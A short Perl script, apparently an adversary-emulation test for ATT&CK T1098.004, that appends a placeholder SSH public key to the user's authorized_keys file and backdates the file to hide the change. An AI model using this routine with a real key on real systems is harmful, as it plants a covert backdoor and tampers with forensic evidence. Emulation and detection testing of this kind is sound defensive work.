#!/usr/bin/perl
# T1098.004: adds a dummy SSH key and backdates the file.
use strict;
use warnings;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
my $path = "$ENV{HOME}/.ssh/authorized_keys";
open my $out, '>>', $path or exit 1;
print $out "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAILABONLYNOTAKEY ops\@far.example\n";
close $out;
utime 1500000000, 1500000000, $path;
